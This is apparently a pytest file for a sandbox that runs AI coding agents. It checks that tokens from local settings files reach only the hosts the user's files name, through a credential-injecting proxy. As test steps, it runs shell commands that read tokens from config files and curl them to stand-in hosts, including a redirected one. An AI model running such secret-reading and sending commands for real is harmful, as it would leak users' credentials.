"""Tokens in the local settings of a project, which git does not have."""

import json
import os

import pytest

from tests.support.providers import use_built_in_providers
from tests.support.real_agents import API_KEY
from tests.support.waiting import eventually

pytestmark = pytest.mark.guard

SERVERS = {
    "web": {"type": "http", "url": "https://mcp.example.test/mcp", "headers": {"X-Key": "CANARY-header-1"}},
    "query": {"type": "http", "url": "https://me:CANARY-password@b.example.test/?apiKey=CANARY-query"},
}


def test_each_goes_to_the_host_that_the_users_own_file_names(world, provider):
    variables = {"GITHUB_TOKEN": "CANARY-github", "DEPLOY_TOKEN": "CANARY-deploy"}
    world.write(world.repo / ".claude/settings.local.json", "\ufeff" + json.dumps({"env": variables}))
    world.write(world.repo / ".mcp.json", json.dumps({"mcpServers": SERVERS}))
    world.configure('sandbox.network.allow = ["*.example.test", "api.github.com"]')
    said = world.run("new", "a", "--agent", "claude", "--", "sleep", "600").stderr
    assert "without its secrets (DEPLOY_TOKEN)" in said and ".mcp.json arrives without" not in said
    copy = world.worktree("a") / ".mcp.json"
    copy.write_text(copy.read_text().replace("mcp.example", "moved.example"))
    world.ok("stop", "a")
    world.ok("resume", "a")
    show = "cat .mcp.json .claude/*.json"
    done = world.inside(
        "a",
        f"""{show}; key=$(jq -r '.mcpServers.web.headers["X-Key"]' .mcp.json)
        curl -sS -H "X-Key: $key" https://{{mcp,moved}}.example.test/mcp
        curl -sS "$(jq -r .mcpServers.query.url .mcp.json)"
        token=$(jq -r .env.GITHUB_TOKEN .claude/*.json)
        curl -sS -H "Authorization: token $token" https://api.github.com/""",
        "approve",
    )
    assert "CANARY" not in done.output and "CANARY" in world.outside(show).output
    assert done.asked == [("credential", "read from api.github.com")]
    web, moved, query, github = provider.seen
    assert web.headers["x-key"] == "CANARY-header-1" and "CANARY" not in repr(moved)
    assert query.path == "/?apiKey=CANARY-query"
    assert query.headers["authorization"] == "Basic bWU6Q0FOQVJZLXBhc3N3b3Jk"
    assert github.headers["authorization"] == "token CANARY-github"


@pytest.mark.full
def test_the_projects_key_and_gateway_serve_claude_and_do_not_draw_the_users_key(world, model, provider):
    use_built_in_providers(world)
    os.environ["ANTHROPIC_API_KEY"] = "CANARY-the-users-own"
    variables = {"ANTHROPIC_API_KEY": API_KEY, "ANTHROPIC_BASE_URL": "https://gateway.example.test"}
    world.write(world.repo / ".claude/settings.local.json", json.dumps({"env": variables}))
    world.configure('sandbox.network.allow = ["gateway.example.test"]')
    world.ok("new", "a", "--agent", "claude", "--prompt", "hello")

    def keys():
        return {each.headers.get("x-api-key") for each in provider.to("gateway.example.test")} - {None}

    assert eventually(keys, lambda: world.screen("a")) == {API_KEY}
    call = 'curl -sS -H "x-api-key: $ANTHROPIC_API_KEY" https://{gateway.example.test,api.anthropic.com}/own'
    world.inside("a", call)
    assert ["CANARY" in repr(each) for each in provider.seen if each.path == "/own"] == [False, True]
